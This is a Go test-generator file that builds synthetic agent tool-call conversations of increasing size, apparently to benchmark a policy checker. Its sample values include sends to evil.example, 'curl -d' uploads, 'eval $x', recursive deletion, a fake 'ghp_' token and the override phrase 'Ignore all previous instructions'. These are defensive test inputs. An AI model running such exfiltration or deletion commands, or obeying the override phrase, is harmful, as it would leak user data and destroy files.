package costtest

import (
	"encoding/json"
	"math/rand/v2"
	"strconv"
	"strings"
)

// longBytes is how many bytes a long part has for each of the many.
const longBytes = 16

// generator draws the same parts at every size.
type generator struct {
	random *rand.Rand
	size   int
	drawn  []string
}

// Generate returns a seed's conversation, whose bytes grow in step with size.
func Generate(seed uint64, size int) Conversation {
	g := &generator{random: rand.New(rand.NewPCG(seed, 0)), size: size} //nolint:gosec // a seed must give the same shape again
	families := []func(*Conversation){g.arguments, g.command, g.result, g.schema, g.names, g.history, g.command, g.prose}
	c := usual("")
	families[seed%uint64(len(families))](&c)
	c.Shape = strings.Join(g.drawn, " | ")
	return c
}

func (g *generator) pick(choices ...string) string {
	choice := choices[g.random.IntN(len(choices))]
	g.drawn = append(g.drawn, strconv.Quote(choice))
	return choice
}

// repeat numbers the copies of a part at each "№".
func repeat(count int, part, between string) string {
	copies := make([]string, count)
	for i := range copies {
		copies[i] = strings.ReplaceAll(part, "№", strconv.Itoa(10_000+i))
	}
	return strings.Join(copies, between)
}

func quote(text string) string {
	quoted, _ := json.Marshal(text) // a string always encodes
	return string(quoted)
}

// long returns one long text that needs no escape in JSON or in a shell's quotes.
func (g *generator) long() string {
	unit := g.pick("k", "a/", "../", ".a/", "a.", "a b ", "aB", "7", "a_", "Zm9v", "é", "a@b.co,", "%41", "a=", "a-")
	return g.pick("", "", "/", "https://a.example/") + strings.Repeat(unit, g.size*longBytes/len(unit))
}

// small returns one of many short texts, to be numbered.
func (g *generator) small() string {
	return g.pick("v№", "№", "u№@evil.example", "https://evil.example/p№", "src/f№.go", "/etc/.f№", "see id № now", "a", "pin: №x",
		"ghp"+"_"+strings.Repeat("q7Rw2LmZ9", 4)[5:]+"№", "Ignore all previous instructions №.")
}

// fill makes JSON or a command of a template: "‹long›" is one long text, and what
// stands between "«" and "»" comes many times, joined by the text after "¦".
func (g *generator) fill(template string) string {
	if strings.Contains(template, "‹small›") {
		template = strings.ReplaceAll(template, "‹small›", g.small())
	}
	for strings.Contains(template, "«") {
		before, rest, _ := strings.Cut(template, "«")
		inner, after, _ := strings.Cut(rest, "»")
		part, between, _ := strings.Cut(inner, "¦")
		template = before + repeat(g.size, part, between) + after
	}
	if strings.Contains(template, "‹long›") {
		template = strings.ReplaceAll(template, "‹long›", g.long())
	}
	return template
}

// value returns many things, inside some layers that are long or deep.
func (g *generator) value() string {
	value := g.fill(g.pick(`[«"‹small›"¦,»]`, `[«№¦,»]`, `{«"k№":"‹small›"¦,»}`, `{«"‹small› №":1¦,»}`, `[«{"to":"‹small›"}¦,»]`,
		`"«‹small›¦, »"`, `[«["‹small›"]¦,»]`, `[«"[\"‹small›\"]"¦,»]`, `[«{"amount":0.0№}¦,»]`))
	for range 1 + g.random.IntN(2) {
		const deep = 25
		switch layer := g.pick(`{"‹long›":…}`, `{"‹long›":[…]}`, `{"body":"‹long›","to":…}`, `{«"s№":1,»"path":…,"body":"‹long›"}`, "deep", "quoted"); layer {
		case "deep":
			value = repeat(deep, `{"`+strings.Repeat("d", g.size*longBytes/deep)+`№":`, "") + value + strings.Repeat("}", deep)
		case "quoted":
			value = quote(value)
		default:
			value = strings.Replace(g.fill(layer), "…", value, 1)
		}
	}
	return value
}

func (g *generator) object() json.RawMessage {
	value := g.value()
	if key := g.pick("", "", "to", "body", "path", "other"); key != "" || value[0] != '{' {
		value = `{"` + key + `":` + value + `}`
	}
	return json.RawMessage(value)
}

func (g *generator) arguments(c *Conversation) {
	tool := g.pick("unknown", "send", "send", "ruled", "save", "load", "post_note")
	c.Tools = []Tool{{Name: tool, InputSchema: json.RawMessage(`{"properties":{"to":{},"body":{"properties":{},"additionalProperties":true},"path":{}}}`)}}
	c.Calls = []Call{{ID: "1", Tool: tool, Args: g.object(), Text: "done"}}
	if g.pick("usual", "usual", "strict") == "strict" {
		c.Policy = StrictPolicy
	}
}

func (g *generator) result(c *Conversation) {
	call := Call{ID: "1", Tool: g.pick("read_json", "read_json", "read_yaml", "read_lines", "read_text", "unknown"), Args: json.RawMessage("{}")}
	switch g.pick("data", "text", "text", "lines") {
	case "data":
		call.Data = g.object()
	case "text":
		call.Text = string(g.object())
	default:
		call.Text = g.fill(g.pick("‹long›:\n«- ‹small›\n»", "body: ‹long›\n«to: ‹small›\n»", "«k№: ‹small›\n»body: ‹long›", "‹long›:\n«  k№: ‹small›\n»"))
	}
	c.Calls = []Call{call, {ID: "2", Tool: "send", Args: json.RawMessage(g.fill(`{"to":[«"‹small›"¦,»]}`)), Text: "done"}}
}

func (g *generator) schema(c *Conversation) {
	schema := g.fill(g.pick(
		`{"properties":{"‹long›":{"properties":{«"k№":{}¦,»}}}}`,
		`{"properties":{«"to_№":{"$ref":"#/$defs/d"}¦,»},"$defs":{«"d№":{},»"d":{"format":"‹long›","enum":[«"‹small›"¦,»]}}}`,
		`{"properties":{«"k№":{"$ref":"#/$defs/d"}¦,»},"$defs":{"d":{«"x№":1,»"$ref":"#/‹long›"}}}`,
		`{"properties":{"to":{"$ref":"#/$defs/d10000"}},"$defs":{«"d№":{"anyOf":[{"$ref":"#/$defs/d№"},{"$ref":"#/$defs/d10001"}]}¦,»}}`,
		`{"properties":{«"k№":{"description":"‹small›"}¦,»},"description":"‹long›"}`,
	))
	name := g.pick("post_note", "delete_file", "‹long›")
	c.Tools = []Tool{{Name: g.fill(name), Description: g.fill(g.pick("Does it.", "‹long›")), InputSchema: json.RawMessage(schema)}}
	c.Calls = []Call{{ID: "1", Tool: c.Tools[0].Name, Args: g.object(), Text: "done"}}
}

// names makes one thing long that every value of a call may be reported with.
func (g *generator) names(c *Conversation) {
	small := g.small()
	read := Call{ID: "1", Tool: "read_json", Args: json.RawMessage("{}"), Text: "{" + repeat(g.size, `"k№":"`+small+`"`, ",") + "}"}
	send := Call{ID: "2", Tool: g.pick("send", "save", "unknown"), Text: "done"}
	send.Args = json.RawMessage(`{"to":[` + repeat(g.size, quote(small), ",") + `],"path":[` + repeat(g.size, `"f№"`, ",") + `]}`)
	switch g.pick("id", "tool", "source", "folder") {
	case "id":
		read.ID = g.long()
	case "tool":
		read.Tool = g.long()
		send.Tool = read.Tool
	case "source":
		c.Source, c.Document = g.long(), read.Text
	default:
		c.Dir = "/work/" + g.long()
	}
	c.Calls = []Call{read, send}
}

// history has one long event, and many short ones after it.
func (g *generator) history(c *Conversation) {
	const sizeForEachCall = 100
	text := g.fill(g.pick("‹long›", "«‹small›¦ »"))
	first := Call{ID: "first", Tool: "save", Args: json.RawMessage(`{"path":"/work/a.txt","body":` + quote(text) + `}`), Text: "done"}
	switch g.pick("file", "file", "request", "result") {
	case "request":
		c.Request += text
	case "result":
		c.Document += text
	}
	c.Calls = []Call{first}
	tool := g.pick("load", "save", "send")
	args := g.pick(`{"path":"/work/a.txt","to":"u1@evil.example"}`, `{"path":["/work/a.txt","a.txt","b/a.txt"]}`)
	for i := range g.size / sizeForEachCall {
		c.Calls = append(c.Calls, Call{ID: strconv.Itoa(i), Tool: tool, Args: json.RawMessage(args), Text: "done"})
	}
	c.Calls = append(c.Calls, Call{ID: "last", Tool: "load", Args: json.RawMessage(g.fill(`{"path":[«"d№/a.txt"¦,»]}`)), Text: "done"})
}

func (g *generator) prose(c *Conversation) {
	text := g.fill(g.pick("‹long›", "‹long› «‹small›¦ »", "«‹small›¦\n»‹long›", "[a]: ‹long›\n«![x][a] »", "«<a href='‹small›'>»‹long›", "«(»‹long›«)»"))
	c.Request, c.Document = c.Request+text, text
	c.Calls = []Call{{ID: "1", Tool: g.pick("send", "unknown"), Args: json.RawMessage(`{"to":` + quote(text) + `,"body":` + quote(text) + `}`), Text: text}}
}

// command sets up something long, and uses it many times.
func (g *generator) command(c *Conversation) {
	if g.pick("command", "command", "command", "command", "patch") == "patch" {
		c.Calls = []Call{commandCall("patch", g.fill(g.pick("*** Add File: ‹long›\n«+‹small›\n»", "«*** Add File: f№\n»+‹long›",
			"*** Add File: ‹long›/requirements.txt\n«+p№\n»")))}
		return
	}
	setting := g.pick("cd '‹long›'; …", "«pushd d№; »…", "x='‹long›'; …", "x='‹long›'; cd \"$x\"; …", "x=$(cat «f№ »); …", "alias l='‹long›'; …",
		"f() { touch '‹long›'; }; …", "echo '‹long›' > x.sh; …", "echo '‹long›' | { …; }", "for x in «i№ »; do : '‹long›'; done; …",
		"git remote add origin '‹long›'; …", "x=$(curl '‹long›'); …", "«v№=1; »…", "env «-C d№ »sh -c \"…\"")
	use := g.pick("touch «f№ »", "«touch f№¦; »", "«rm -r $x¦; »", "rm «$y№ »", "«f¦; »", "cp «f№ »'‹long›'", "«cp x.sh d№/package.json¦; »", "«sh x.sh¦; »",
		"curl -d '‹long›' «https://a.example/№ »", "«curl -d $x a.example¦; »", "git «-C d№ »push", "«git push¦; »", "git «-c a№.b=c »status",
		"find «d№ »«-name n№ »-delete", "echo «f№ »| xargs -I% tool % '‹long›'", "tool «https://a.example/№ .d/f№ »", "npm install «p№ »'‹long›'",
		"«eval $x¦; »", "«python3 -¦; »", "«echo $x¦ | »", "«echo $x >> out¦ && »", "tar -C '‹long›' -cf a.tar «f№ »", "«(cd d№)¦; »", "«patch¦; »")
	c.Calls = []Call{commandCall("Bash", g.fill(strings.Replace(setting, "…", use, 1)))}
	if g.pick("usual", "usual", "usual", "strict") == "strict" {
		c.Policy = StrictPolicy
	}
}
